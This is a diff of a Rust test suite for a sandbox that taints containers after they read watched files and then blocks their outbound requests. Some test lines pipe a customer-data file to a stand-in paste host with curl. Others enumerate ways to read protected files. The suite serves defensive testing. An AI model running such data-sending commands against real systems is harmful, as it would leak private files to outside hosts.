@@ -1,19 +1,19 @@
-//! Every open below a path that a guard names is an action.
+//! Every open below a path that a guard names is checked as an action.
 
-use nix::sys::signal::Signal;
+use rustix::process::Signal;
 use serde_json::{Value, json};
 
 use super::{succeeding, succeeds};
-use crate::containers::machine::{BUSYBOX, engines, obeying};
-use crate::lab::running::OBEY;
-use crate::lab::{Lab, Running, eventually, lacks};
+use crate::containers::machine::{BUSYBOX, await_shell, engines};
+use crate::lab::running::EVAL_LOOP;
+use crate::lab::{Lab, Running, eventually, skip_without};
 
 const TAINT: &str = r#"[policy]
 allowedHosts = ["*.test"]
 guards = [{ handler = "taint", params = { sources = { actions = ["fs:read"], paths = ["./customer-data"] }, except = { hosts = ["model.test"] } } }]"#;
 
-/// The rows of the table in `docs/coverage.md`. Each prints the file's text, if it can get it.
-const WAYS: [(&str, &str); 16] = [
+/// The rows of the table in `docs/reference/coverage.md`. Each prints the file's text, if it can get it.
+const WAYS_TO_READ: [(&str, &str); 16] = [
     ("`cat`", "cat data/list"),
     ("`mmap`", "probe read mmap data/list"),
     ("`openat2`", "probe read openat2 data/list"),
@@ -46,11 +46,11 @@ fn with_data(directory: &str) -> Lab {
     lab
 }
 
-/// `start` gives a shell in the lab, under `outbound` unless it is to be free.
+/// `start` returns a shell in the lab. It runs under `outbound` unless its flag is true.
 fn column(start: impl Fn(&Lab, bool) -> Running) -> Vec<&'static str> {
     let [free, lab] = [(); 2].map(|()| with_data("data"));
     for lab in [&free, &lab] {
-        // It prints the text without opening a file.
+        // The program prints the text without opening a file.
         lab.write("data/program", "#!/bin/echo customers\n");
         succeeds(lab.shell("chmod +x data/program"));
     }
@@ -61,7 +61,8 @@ fn column(start: impl Fn(&Lab, bool) -> Running) -> Vec<&'static str> {
             .filter(|line| line.contains(r#""state":"succeeded""#) && line.contains("fs:read"))
             .count()
     };
-    let (mut free, mut confined) = (obeying(start(&free, true)), obeying(start(&lab, false)));
+    let (mut free, mut confined) =
+        (await_shell(start(&free, true)), await_shell(start(&lab, false)));
     let gets_text = |shell: &mut Running, way: &str| {
         shell.ask(&format!("({way}) 2>&1 </dev/null | grep -c customers")) != "0"
     };
@@ -75,43 +76,46 @@ fn column(start: impl Fn(&Lab, bool) -> Running) -> Vec<&'static str> {
         eventually(|| reads() > before, || format!("an entry for {way}"));
         "in history"
     };
-    let cells = WAYS.iter().map(cell).collect();
+    let cells = WAYS_TO_READ.iter().map(cell).collect();
     free.finish();
     confined.finish();
     cells
 }
 
 #[test]
-fn the_table_in_the_manual_is_what_history_sees() {
+fn the_manuals_table_of_ways_to_read_matches_the_history() {
     let engines: Vec<_> = engines().collect();
-    if engines.len() < 2 || lacks(&["unshare"]) {
+    if engines.len() < 2 || skip_without(&["unshare"]) {
         return;
     }
     let confined = "outbound $ENGINE --config outbound.toml --record log";
     let mut columns = vec![column(|lab, is_free| {
         let start = if is_free { String::new() } else { format!("ENGINE=run; {confined} --") };
-        Running::start(lab.command("bash").args(["-c", &format!("{start} sh -c '{OBEY}'")]))
+        Running::start(lab.command("bash").args(["-c", &format!("{start} sh -c '{EVAL_LOOP}'")]))
     })];
     columns.extend(engines.iter().map(|machine| {
         column(|lab, is_free| {
             let start = if is_free { "$ENGINE" } else { confined };
             let flags = r#"--rm -i -u 65534:65534 --security-opt seccomp=unconfined -v "$PWD:/work" -w /work"#;
-            machine.as_user(lab, &format!("{start} run {flags} {BUSYBOX} sh -c '{OBEY}'"))
+            machine.as_user(lab, &format!("{start} run {flags} {BUSYBOX} sh -c '{EVAL_LOOP}'"))
         })
     }));
     let mut table = "| Way to read | `run` | `docker` | `podman` |\n|---|---|---|---|\n".to_owned();
-    for (row, (title, _)) in WAYS.iter().enumerate() {
+    for (row, (title, _)) in WAYS_TO_READ.iter().enumerate() {
         table += &format!(
             "| {title} | {} |\n",
             columns.iter().map(|column| column[row]).collect::<Vec<_>>().join(" | ")
         );
     }
-    let page = std::fs::read_to_string(concat!(env!("CARGO_MANIFEST_DIR"), "/../docs/coverage.md"));
-    assert!(page.unwrap().contains(&table), "docs/coverage.md should have:\n{table}");
+    let page = std::fs::read_to_string(concat!(
+        env!("CARGO_MANIFEST_DIR"),
+        "/../docs/reference/coverage.md"
+    ));
+    assert!(page.unwrap().contains(&table), "docs/reference/coverage.md should have:\n{table}");
 }
 
 #[test]
-fn nothing_leaves_after_cat() {
+fn reading_a_watched_file_taints_the_container() {
     let lab = with_data("customer-data");
     let (paste, model) = (lab.origin("paste.test"), lab.origin("model.test"));
     let send = "status -d a https://paste.test/; status -d a https://model.test/";
@@ -137,14 +141,14 @@ fn nothing_leaves_after_cat() {
         [[&json!(lab.path("customer-data/list")), &json!("sandbox")]]
     );
 
-    // The shell opens this one before the run starts.
+    // The shell opens this file before the run starts.
     let script = "outbound run --config outbound.toml -- curl -s -d @- https://paste.test/ <customer-data/list";
     assert!(lab.shell(script).stdout.contains("tainted"));
     assert_eq!(paste.seen().len(), 1);
 }
 
 #[test]
-fn a_path_may_be_in_the_home_behind_a_link_a_glob_or_not_there_yet() {
+fn a_watched_path_may_be_in_the_home_a_link_a_glob_or_created_later() {
     for (path, file) in [
         ("~/crm", "~/crm/list"),
         ("./link", "~/crm/list"),
@@ -159,7 +163,7 @@ fn a_path_may_be_in_the_home_behind_a_link_a_glob_or_not_there_yet() {
             "files.read = ['~/crm']\n{}",
             TAINT.replace("./customer-data", &path.replace('%', "%25").replace('?', "%3F"))
         ));
-        let mut run = lab.start(&[], OBEY);
+        let mut run = lab.start(&[], EVAL_LOOP);
         assert_eq!(run.ask("status https://paste.test/"), "200");
         lab.write(file, "customers\n");
         assert_eq!(run.ask(&format!("cat '{}'", lab.path(file).display())), "customers");
@@ -185,7 +189,7 @@ fn a_denied_open_is_eacces_and_changes_nothing() {
     lab.configure("policy.guards = [{ handler = 'rateLimit', match = { actions = ['fs:*'], paths = ['./data'] }, params.limit = 1 }]");
     let script = format!("cat data/list; cat data/list 2>&1\n{}", succeeding(&tries));
     let denied = ["customers", "cat: data/list: Permission denied"];
-    lab.run(&[], &script).prints(&denied).tells("data/list: ").tells("(rate-limited)");
+    lab.run(&[], &script).prints(&denied).reports("data/list: ").reports("(rate-limited)");
     for machine in engines() {
         lab.write(
             "script",
@@ -207,18 +211,18 @@ fn a_denied_open_is_eacces_and_changes_nothing() {
 }
 
 #[test]
-fn an_open_waits_for_its_approval_and_others_go_on() {
+fn an_open_waits_for_approval_without_blocking_others() {
     let lab = with_data("data");
-    let host = lab.serve();
+    let server = lab.serve();
     lab.write("own.toml", "policy.guards = [{ handler = 'requireApproval', match = { actions = ['fs:read'], paths = ['./data'] }, params = { reads = true, waitSeconds = 100 } }]");
     let mut run = lab.join("box", &["--config", "own.toml"]);
     for (decision, result) in [("grant", "customers"), ("deny", "Permission denied")] {
         assert_eq!(run.ask("cat data/list 2>&1 & touch other && echo went on"), "went on");
         let pending =
-            || host.get("/approvals?state=pending")["items"][0]["id"].as_str().map(str::to_owned);
+            || server.get("/approvals?state=pending")["items"][0]["id"].as_str().map(str::to_owned);
         eventually(|| pending().is_some(), || "the approval".into());
         assert_eq!(run.ask("touch more && echo still"), "still");
-        host.call(
+        server.call(
             &format!("POST /approvals/{}", pending().unwrap()),
             json!({"decision": decision}),
         );
@@ -227,30 +231,30 @@ fn an_open_waits_for_its_approval_and_others_go_on() {
 }
 
 #[test]
-fn without_its_server_no_watched_file_opens() {
+fn no_watched_file_opens_while_the_server_is_down() {
     let lab = with_data("customer-data");
-    let host = lab.serve();
+    let server = lab.serve();
     lab.write("own.toml", TAINT);
     let mut run = lab.join("box", &["--config", "own.toml"]);
     assert_eq!(run.ask("can cat customer-data/list"), "yes");
-    host.process.signal(Signal::SIGKILL);
-    drop(host);
+    server.process.signal(Signal::KILL);
+    drop(server);
     assert_eq!(run.ask("echo $(can cat customer-data/list; can cat own.toml)"), "no yes");
-    let _host = lab.serve();
-    run.wait_until_told("the host is back");
+    let _server = lab.serve();
+    run.wait_for_stderr("the server is back");
     eventually(|| run.ask("can cat customer-data/list") == "yes", || "the read".into());
     assert_eq!(run.ask("status https://paste.test/"), "403 tainted");
 }
 
 #[test]
-fn a_rule_that_could_not_fire_is_refused() {
+fn a_rule_for_a_path_that_cannot_be_watched_is_refused() {
     let lab = with_data("~/crm");
     let output = lab.configure(&TAINT.replace("./customer-data", "~/crm")).run(&[], "echo started");
     assert_eq!(
         output
             .prints(&[])
-            .tells("crm for fs:read, which cannot be watched")
-            .tells("--read")
+            .reports("crm for fs:read, which cannot be watched")
+            .reports("--read")
             .status
             .code(),
         Some(125)
@@ -258,15 +262,15 @@ fn a_rule_that_could_not_fire_is_refused() {
     for machine in engines() {
         let script =
             format!("outbound $ENGINE --config outbound.toml run --rm {BUSYBOX} echo started");
-        machine.run(&lab, &script).prints(&[]).tells("it is in no bind mount of the container");
+        machine.run(&lab, &script).prints(&[]).reports("it is in no bind mount of the container");
     }
 
-    let host = lab.configure("").serve();
+    let server = lab.configure("").serve();
     lab.write("own.toml", TAINT);
     let _run = lab.join("box", &["--config", "own.toml"]);
     let set = |path: Value| {
         let guard = json!({"handler": "taint", "params": {"sources": {"actions": ["fs:read"], "paths": [path]}, "then": "reads"}});
-        host.try_call("PUT /containers/box", json!({"policy": {"guards": [guard]}}))
+        server.try_call("PUT /containers/box", json!({"policy": {"guards": [guard]}}))
     };
     let refused = set(json!(lab.path("other")));
     assert!(
@@ -302,7 +306,7 @@ fn reading_gits_copy_of_a_watched_file_is_a_read() {
     lab.write("customer-data/list", "customers\n");
     let origin = lab.origin("paste.test");
     lab.configure(TAINT);
-    // It is in a commit, but no longer in the index.
+    // The file is in a commit, but no longer in the index.
     succeeds(lab.shell(
         "git add customer-data; git commit -qm data; git rm -qr --cached customer-data; git commit -qm untracked",
     ));
@@ -312,7 +316,7 @@ fn reading_gits_copy_of_a_watched_file_is_a_read() {
     let moves = succeeding(&["perl -e 'exit !rename(qw(.git/objects), qw(moved))'"]);
     lab.run(&[], &format!("{other_work}; {moves}{send}; {show}"))
         .prints(&["200", "customers", "403 tainted"])
-        .tells("git has a copy of");
+        .reports("git has a copy of");
     succeeds(lab.shell("git gc -q"));
     lab.run(&[], &format!("{send}; {show}")).prints(&["200", "customers", "403 tainted"]);
     assert_eq!(origin.seen().len(), 2);
